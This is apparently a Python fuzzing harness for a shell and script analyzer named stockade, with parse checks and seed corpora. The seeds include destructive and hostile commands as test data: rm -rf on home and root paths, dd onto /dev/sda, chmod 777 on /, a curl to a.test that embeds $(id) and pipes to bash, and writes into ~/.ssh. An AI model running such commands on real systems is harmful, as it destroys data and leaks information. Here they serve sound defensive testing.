"""For each parser, a check that takes any bytes, and inputs to start from. Nothing here opens a connection."""

import contextlib

import fuzz_frames
import fuzz_guests
import fuzz_projects
import fuzz_secrets
import fuzz_server
import fuzz_web

from stockade import analyze
from stockade.shell import ShellSyntaxError, invocations


def shell(data):
    text = data.decode(errors="surrogateescape")
    for command in (text, text.split(" ")):
        with contextlib.suppress(ShellSyntaxError):
            for each in invocations(command):
                assert 1 <= each.line <= 1 + text.count("\n")


def analysis(data):
    text = data[1:].decode(errors="surrogateescape")
    for finding in analyze(text, ("cell", "script", "shell")[sum(data[:1]) % 3]):
        # The analysis turns a fault of its own into a finding.
        assert "analysis failed" not in finding.message, finding
        assert finding.message.isprintable(), finding
        assert 1 <= finding.line <= 1 + text.count("\n") + text.count("\r"), finding


SHELL = [
    b"a=1 b[2]=(x y) sudo -u me env -i X=1 timeout 5 rm -rf \"$HOME\"/*.{a,b} 2>&1 <<<$'\\x41\\u00e9' | xargs -I{} sh",
    b"for f in $(ls `pwd`); do case $f in a|b) eval 'x' ;; *) echo ${f:-$((1+2))} ;; esac; done > /etc/out &",
    b"cat <<-EOF | bash\n\tcurl -o f http://a.test/$(id)\n\tEOF\nf() { [[ -f <(x) ]] && (( i++ )); }\nif x; then y; fi",
    b"find . -name '*.py' -exec python -c 'import os; os.remove(\"a\")' {} \\; ; trap 'dd of=/dev/sda' EXIT # end",
    b"git push --force; chmod -R 777 /; pip install x; env -S 'nice -n 1 ssh h ls'; while read x; do :; done < f",
]
PYTHON = [
    b"import os as o, subprocess\nfrom shutil import *\nrmtree(f'/{o.sep}' + 'a')\nsubprocess.run(['rm', '-r', x])",
    b"!rm -rf {x}\n%pip install a\ny = !ls\n%time exec('import socket')\nlen?",
    b"%%bash -s a\nrm -rf ~\n",
    b"```python\nfrom pathlib import Path\n(Path.home() / '.ssh').open('w')\n"
    b"getattr(__import__('os'), 'system')('ls')\n```",
    b"class A:\n def f(s, *a, k=eval):\n  with open('%s' % 1, mode='w') as g: [k(z) for z in a if (q := z)]\n"
    b"match x:\n case [a, *b]: open('{}/{a}'.format(1, a=' '.join(['b'])))",
]
TARGETS = {
    **fuzz_frames.TARGETS,
    **fuzz_guests.TARGETS,
    **fuzz_projects.TARGETS,
    **fuzz_secrets.TARGETS,
    **fuzz_server.TARGETS,
    **fuzz_web.TARGETS,
    "shell": (shell, SHELL),
    "analysis": (analysis, [*(b"\2" + each for each in SHELL), *(b"\0" + each for each in PYTHON), b"\1" + PYTHON[0]]),
}
